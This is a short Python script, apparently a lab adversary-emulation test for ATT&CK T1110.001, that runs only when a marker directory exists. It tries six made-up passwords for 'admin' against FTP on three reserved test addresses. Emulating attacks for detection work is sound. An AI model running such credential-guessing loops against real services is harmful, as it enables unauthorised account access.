#!/usr/bin/env python3
# T1110.001: tries a few made-up passwords on lab FTP hosts.
import contextlib
import ftplib
import sys
from pathlib import Path

if not Path("/usr/lib/startup").is_dir():
    sys.exit(2)
for host in ("192.0.2.21", "192.0.2.22", "192.0.2.23"):
    for n in range(6):
        with contextlib.suppress(*ftplib.all_errors), ftplib.FTP(host, timeout=1) as ftp:
            ftp.login("admin", f"guess{n}")
